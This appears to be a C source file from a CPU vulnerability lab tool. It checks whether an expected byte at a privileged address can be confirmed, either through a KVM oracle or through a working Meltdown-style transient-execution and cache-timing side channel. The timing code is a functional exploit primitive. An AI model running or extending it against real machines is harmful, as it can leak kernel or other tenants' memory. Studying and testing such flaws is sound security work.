// SPDX-License-Identifier: GPL-2.0
/* Each method answers yes or no for one expected byte, and never returns what memory holds. */
#include <err.h>
#include <fcntl.h>
#include <setjmp.h>
#include <signal.h>
#include <stdlib.h>
#include <unistd.h>

#include "../lab/guest/oracle.h"
#include "tool.h"

#define PAGE_SIZE	4096
#define SAMPLES		1001
#define TRIES		1000
/* A match needs this many hits, and this many for each hit of a wrong byte. */
#define MIN_HITS	4

static sigjmp_buf after_fault;

static void on_fault(int signal)
{
	siglongjmp(after_fault, 1);
}

/* KVM fills an EPT on demand, so before a real access any address would pass for hidden. */
static bool oracle_holds(uint64_t address, uint8_t expected)
{
	struct oracle_result result;

	if (!sigsetjmp(after_fault, 1))
		asm volatile("cmpb $0, (%0)" : : "r"(address) : "cc", "memory");
	result = oracle_read(address);
	return result.translates && (uint8_t)result.value == expected;
}

/* A comparison touches one of two pages, in the middle, where no prefetch of a neighbour leads. */
static _Alignas(PAGE_SIZE) char answers[2][PAGE_SIZE];
#define UNEQUAL	(&answers[0][PAGE_SIZE / 2])
#define EQUAL	(&answers[1][PAGE_SIZE / 2])

static uint32_t cached_below;
static int proc_version;

static void evict_answer(void)
{
	asm volatile("clflush (%0); mfence" : : "r"(EQUAL) : "memory");
}

static uint32_t time_answer(void)
{
	uint32_t start, end;

	asm volatile("mfence; lfence; rdtsc; lfence; mov %%eax, %0; cmpb $0, (%2); lfence; rdtsc"
		     : "=&r"(start), "=&a"(end) : "r"(EQUAL) : "rdx", "cc", "memory");
	return end - start;
}

static int compare_times(const void *a, const void *b)
{
	uint32_t first = *(const uint32_t *)a, second = *(const uint32_t *)b;

	return (first > second) - (first < second);
}

static uint32_t median_time(bool evicted)
{
	uint32_t times[SAMPLES];

	for (int i = 0; i < SAMPLES; i++) {
		if (evicted)
			evict_answer();
		times[i] = time_answer();
	}
	qsort(times, SAMPLES, sizeof(*times), compare_times);
	return times[SAMPLES / 2];
}

static void prepare_timing(void)
{
	uint32_t hit, miss;

	/* Until they are written, both are the kernel's one page of zeros. */
	*UNEQUAL = 1;
	*EQUAL = 2;

	hit = median_time(false);
	miss = median_time(true);
	cached_below = miss > hit + hit / 2 ? hit + (miss - hit) / 3 : 0;

	proc_version = open("/proc/version", O_RDONLY);
	if (proc_version < 0)
		err(OUTCOME_ERROR, "/proc/version");
}

/*
 * The load from address 0 faults once the multiplications have retired, so the
 * comparison only ever runs transiently. That goes for the control too, which
 * therefore fails on a CPU that leaves no time for it.
 */
static void compare_transiently(uint64_t address, uint8_t byte)
{
	if (sigsetjmp(after_fault, 1))
		return;
	asm volatile(".rept 40; imul %%rcx, %%rcx; .endr;"
		     "xor %%eax, %%eax; mov (%%rax), %%dl;"
		     "cmp %b1, (%0); sete %%al; shl $12, %%eax; cmpb $0, (%2, %%rax); ud2"
		     : : "r"(address), "r"(byte), "r"(UNEQUAL) : "rax", "rcx", "rdx", "cc", "memory");
}

static bool seems_equal(uint64_t address, uint8_t byte)
{
	char text[16];

	/* Only cached data leaks, and this makes the kernel read its banner. */
	if (pread(proc_version, text, sizeof(text), 0) < 0)
		err(OUTCOME_ERROR, "/proc/version");
	evict_answer();
	compare_transiently(address, byte);
	return time_answer() < cached_below;
}

static bool timing_holds(uint64_t address, uint8_t expected)
{
	unsigned int hits = 0, noise = 0;

	for (int i = 0; cached_below && i < TRIES; i++) {
		hits += seems_equal(address, expected);
		noise += seems_equal(address, ~expected);
	}
	return hits >= MIN_HITS * (noise + 1);
}

const struct method *choose_method(bool timing)
{
	static const struct method by_oracle = { "oracle", oracle_holds };
	static const struct method by_timing = { "timing", timing_holds };

	signal(SIGSEGV, on_fault);
	if (!timing && oracle_present())
		return &by_oracle;

	prepare_timing();
	return &by_timing;
}
